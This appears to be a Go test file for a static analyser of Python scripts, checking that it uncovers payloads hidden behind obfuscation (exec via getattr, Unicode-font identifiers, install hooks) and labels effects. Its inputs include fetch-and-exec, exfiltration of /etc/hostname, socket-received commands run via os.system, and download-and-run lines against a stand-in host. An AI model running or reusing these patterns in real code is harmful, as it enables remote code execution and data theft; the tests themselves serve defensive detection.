package unfold

import (
	"strings"
	"testing"
)

func TestPythonHidesNothingBehind(t *testing.T) {
	for name, around := range map[string]string{
		"a function that nothing calls": "def later(a, *b, c=1):\n    a.b.c()\n    return HIDDEN",
		"an installer's class":          "from setuptools.command.install import install\nclass I(install):\n    def run(self):\n        super().run()\n        self.x = HIDDEN",
		"a handler":                     "try:\n    import absent\nexcept ImportError:\n    print(HIDDEN)",
		"a failure before it":           "[][1]\nprint(HIDDEN)",
		"a statement with no model":     "match x:\n    case 1:\n        print(HIDDEN)",
		"a wait":                        "import time\nwhile True:\n    time.sleep(1)\nprint(HIDDEN)",
		"a thread":                      "import threading\nthreading.Thread(target=lambda: print(HIDDEN)).start()",
		"a data class":                  "@dataclass\nclass B:\n    by: int\nprint(bytes(c - B(1).by for c in b'iuuq;00b/uftu0yz{'))",
		"Python 2":                      "print HIDDEN",
		"the built-in names":            "getattr(__builtins__, 'ex' + 'ec')('''print(HIDDEN)''')",
		"letters in other fonts":        "\U0001d41e\U0001d431\U0001d41e\U0001d41c('''x = HIDDEN''')",
		"a letter at a time":            "for c in HIDDEN:\n    print(c, end='')",
	} {
		if found := Script(strings.Replace(around, "HIDDEN", hiddenPy, 1), "python"); !hides(found, hidden) || found.Unread != nil {
			t.Errorf("%s gave %+v", name, found)
		}
	}
}

func TestEffectsOfPython(t *testing.T) {
	for source, want := range map[string]string{
		"import subprocess as s\ndef f(x): s.run(['tar', 'x', 'a b', x])":                                                                 `runs tar x "a b" <unknown>`,
		"import requests\nexec(requests.get('https://a.test/c').text)":                                                                    "evaluates <unknown> <- fetches",
		"from urllib.request import *\nimport urllib.request as u\nexec(u.urlopen(u.Request('//a.test')).read().decode())":                "evaluates <unknown> <- fetches",
		"import requests\nrequests.post('https://a.test/in', json={'a': open('/etc/hostname').read()})":                                   "sends https://a.test/in <- reads",
		"import socket, os\ns = socket.socket()\ns.connect(('a.test', 9))\nos.system(s.recv(9).decode())":                                 "runs <unknown> <- fetches",
		"import os, urllib.request\np = os.path.join(os.getenv('TEMP'), 'a')\nurllib.request.urlretrieve('//a.test', p)\nos.startfile(p)": "runs %TEMP%/a <- writes",
	} {
		if got := effectsOf(Script(source, "python")); !strings.Contains(got, want+"\n") {
			t.Errorf("%s\ngave\n%swant %s", source, got, want)
		}
	}
}

func TestRunawayPythonEndsAsAGap(t *testing.T) {
	for _, source := range []string{
		"while True: pass", "def f(): f()\nf()", "s = 'xx'\nwhile 1: s += s", "'x' * 10**12", "[0] * 10**12", "bytes(10**12)", "9**9**9", "1 << 10**12",
		"list(range(10**12))", "import itertools\nsum(itertools.count())", "a = []\nfor i in range(99): a = [a, a]\nstr(a)", "s = 'exec(s)'\nexec(s)",
		"import re\nre.match('(a+)+$', 'a' * 60 + '!')", "def g():\n    yield from g()\nnext(g())", "'%9999999999s' % 1",
		"while 1:\n    try: 1 / 0\n    except: pass",
	} {
		if found := Script(source, "python"); found.Unread == nil {
			t.Errorf("%q left no gap", source)
		}
	}
}

func TestAGeneratorThatCallsItselfBehindAChoiceEnds(t *testing.T) {
	const flatten = `import sys
def flatten(items):
    for item in items:
        if item.is_leaf:
            yield item
        else:
            yield from flatten(item)
list(flatten(sys.modules))
`
	if found := Script(flatten+"print("+hiddenPy+")", "python"); !hides(found, hidden) || found.Unread != nil {
		t.Errorf("got %+v", found)
	}
}
